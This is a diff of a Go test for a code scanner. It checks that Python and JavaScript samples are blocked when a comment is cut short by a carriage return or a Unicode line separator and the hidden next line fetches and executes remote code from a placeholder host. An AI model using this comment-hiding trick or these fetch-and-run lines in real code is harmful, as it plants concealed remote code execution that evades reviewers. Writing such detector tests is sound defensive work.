@@ -123,3 +123,13 @@ func TestImports(t *testing.T) {
 		}
 	}
 }
+
+func TestACommentEndsAtAnyLineEnd(t *testing.T) {
+	for language, text := range map[Language]string{
+		Python: "# a\rexec(urlopen('https://get.example.invalid'))", JavaScript: "// a\u2028eval(await fetch('https://get.example.invalid'))",
+	} {
+		if result := Read(language, text); verdictOf(result) != "block" {
+			t.Errorf("%q gives %s", text, describe(result))
+		}
+	}
+}
